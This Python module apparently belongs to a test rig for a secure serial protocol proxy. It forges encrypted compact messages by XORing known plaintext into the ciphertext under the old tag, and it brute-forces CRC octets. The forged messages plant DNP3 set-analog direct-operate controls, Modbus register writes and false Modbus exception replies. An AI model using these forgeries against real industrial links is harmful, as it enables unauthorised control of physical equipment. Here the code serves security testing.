"""What someone on the line who knows the plaintext can make of a compact message."""

from collections.abc import Callable
from dataclasses import dataclass

from sspp_rig import frames
from sspp_rig.crosscheck.drafts import decode
from sspp_rig.reference import compact, packing
from sspp_rig.reference.settings import PROTOCOLS

UNIT = 17
# What ssppd fills a spoilt frame with, unless the guard objects.
FILLER = b"\xff\xff"
_TAG_LEN = 8
_DNP3_START = b"\x05\x64"


@dataclass(frozen=True)
class Plant:
    frame: bytes
    """Valid, and never sent by the real master or device."""
    carrier: bytes
    """The frame that the message is made to unpack to."""
    unguarded: bytes
    """What a receiver with no guard would put out, up to the next frame's first two octets."""


def forge(message: bytes, protocol: str, genuine: bytes, wanted: bytes) -> bytes:
    """With the frame `wanted`, which is no longer than the genuine one, and the old tag."""
    old, new = (packing.pack(PROTOCOLS[protocol], frame) for frame in (genuine, wanted))
    octets = decode(message).octets
    start = len(octets) - _TAG_LEN - len(old)
    ciphertext = bytes(a ^ b ^ c for a, b, c in zip(octets[start:], old, new, strict=False))
    return compact.frame(message[1], octets[:start] + ciphertext + octets[-_TAG_LEN:])


def _with_crc(build: Callable[[bytes], bytes], crc: bytes) -> bytes:
    """What `build` makes of the two free octets that give it this last CRC. A CRC is affine."""

    def crc_of(first: int, second: int) -> int:
        return int.from_bytes(build(bytes([first, second]))[-2:])

    firsts = {crc_of(first, 0): first for first in range(256)}
    for second in range(256):
        needed = int.from_bytes(crc) ^ crc_of(0, second) ^ crc_of(0, 0)
        if needed in firsts:
            return build(bytes([firsts[needed], second]))
    raise ValueError("the free octets do not reach the last CRC")


def _plants(
    whole: bytes,
    inner: bytes,
    ending_in: Callable[[bytes], bytes],
    carry: Callable[[bytes], bytes],
    next_start: bytes,
) -> dict[str, Plant]:
    """`carry` makes a frame whose last octets before its CRC are the given ones."""

    def carried(frame: bytes, early: bytes) -> Plant:
        carrier = carry(early)
        return Plant(frame, carrier, carrier[:-2] + FILLER + next_start)

    by_spoiling, by_next = ending_in(FILLER), ending_in(next_start)
    return {
        "at the start": Plant(whole, whole, whole),
        "inside": carried(inner, inner),
        "inside, ended by the spoiling": carried(by_spoiling, by_spoiling[:-2]),
        "inside, ended by the next frame": carried(by_next, by_next[:-4]),
    }


def dnp3_request(data: bytes) -> bytes:
    return frames.dnp3(0xC4, 10, 1, data)


def dnp3_controls() -> dict[str, Plant]:
    def set_analog(free: bytes) -> bytes:
        """Direct operate, unacknowledged. The free octets are its point and half of its value."""
        return dnp3_request(bytes.fromhex("c0 c1 06 2902 17 01") + free + FILLER)

    def carry(early: bytes) -> bytes:
        # The receiver puts a CRC after 16 octets, so that must be the planted frame's next two.
        first = _with_crc(lambda free: dnp3_request(free + early[:14]), early[14:16])
        return dnp3_request(first[10:26] + early[16:])

    control = set_analog(b"\x07\x2a")
    return _plants(control, control, lambda crc: _with_crc(set_analog, crc), carry, _DNP3_START)


def modbus_write(values: bytes) -> bytes:
    return frames.modbus(bytes([UNIT, 16, 0, 0, 0, len(values) // 2, len(values)]) + values)


def modbus_reply(values: bytes) -> bytes:
    return frames.modbus(bytes([UNIT, 3, len(values)]) + values)


def _modbus_plants(build: Callable[[bytes], bytes], length: int, inner: bytes) -> dict[str, Plant]:
    """For a genuine frame with `length` octets of registers, and a read as the next."""
    plants = _plants(
        build(b"\xbe\xef" * (length // 2)),
        inner,
        lambda crc: _with_crc(lambda free: build(free + FILLER), crc),
        lambda early: build(early.rjust(length, b"\x01")),
        bytes([UNIT, 3]),
    )
    frame = _with_crc(lambda free: build(free.rjust(length, b"\x01")), FILLER)
    return {**plants, "at the start, ended by the spoiling": Plant(frame, frame, frame)}


def modbus_writes(length: int) -> dict[str, Plant]:
    return _modbus_plants(modbus_write, length, modbus_write(b"\xbe\xef"))


def modbus_replies(length: int) -> dict[str, Plant]:
    """A false exception is the one shorter reply that every master believes."""
    return _modbus_plants(modbus_reply, length, frames.modbus(bytes([UNIT, 0x83, 2])))
